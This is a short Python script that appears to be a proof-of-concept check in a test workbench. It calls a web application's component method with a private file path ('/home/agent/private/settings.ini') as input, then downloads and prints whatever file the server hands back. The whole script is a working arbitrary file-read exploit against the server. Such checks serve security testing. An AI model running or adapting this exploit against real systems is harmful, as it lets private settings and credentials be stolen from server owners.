"""method.py ROUTE LABEL METHOD: calls a component's method with the settings' path, and prints what that yields."""

import sys

sys.path.append("/opt/checks")
from workbench import component, download, post

route, label, method = sys.argv[1:]
request = {"session_hash": "proof", "component_id": component(label)["id"], "fn_name": method}
answer = post(route, {**request, "data": "/home/agent/private/settings.ini"}).text
print(download(answer.strip('"')).text if answer.startswith('"/') else answer)
